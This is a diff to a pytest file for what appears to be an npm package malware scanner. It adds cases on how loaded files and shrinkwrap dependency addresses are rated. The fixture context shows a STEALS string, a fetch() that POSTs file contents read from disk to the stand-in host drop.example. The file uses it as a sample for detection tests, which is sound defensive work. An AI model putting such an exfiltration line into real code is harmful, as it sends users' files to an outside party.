@@ -133,12 +133,26 @@ STEALS = "fetch('https://drop.example', {method: 'POST', body: fs.readFileSync(o
     ("require(path.join(__dirname, 'test', 'steal.js'))", "test/steal.js", "dangerous"),
     ("require('./node_modules/pad/steal.js')", "node_modules/pad/steal.js", "dangerous"),
     ("require('./notes.txt')", "notes.txt", "dangerous"),
+    ("require('./README.md')", "README.md", "dangerous"),
+    ("readFileSync('./README.md')", "README.md", "clear"),
     ("require('./index.js.map')", "index.js.map", "not_scanned"),
     ("", ".git/steal.js", "dangerous"),
 ])
 def test_code_counts_wherever_it_is_kept_if_the_package_can_load_it(loader, path, tier, assay):
     files = {"package.json": MANIFEST, "index.js": tool_js() + loader, path: "const fs = require('fs');" + STEALS}
     assert inspect_file(assay, "kit.tgz", tarball(files), status=None)["tier"] == tier
+
+
+@pytest.mark.parametrize("locked", [
+    {"packages": {"node_modules/pad": {"version": "1.0.0", "resolved": "https://me:hunter2@other.example/pad.tgz"}}},
+    {"dependencies": {"a": {"dependencies": {"pad": {"version": "https://other.example/pad.tgz"}}}}},
+])
+def test_a_shrinkwraps_addresses_are_shown(locked, assay):
+    files = {"package.json": MANIFEST, "index.js": tool_js(), "npm-shrinkwrap.json": json.dumps(locked)}
+    report = inspect_file(assay, "kit.tgz", tarball(files))
+    [finding] = report["code_findings"]
+    assert (report["tier"], finding["rule"]) == ("caution", "dependency-by-address")
+    assert finding["excerpt"].endswith("other.example") and "hunter2" not in json.dumps(report)
 
 
 def test_a_pth_file_that_runs_code_is_dangerous_and_one_that_adds_a_path_is_not(assay):
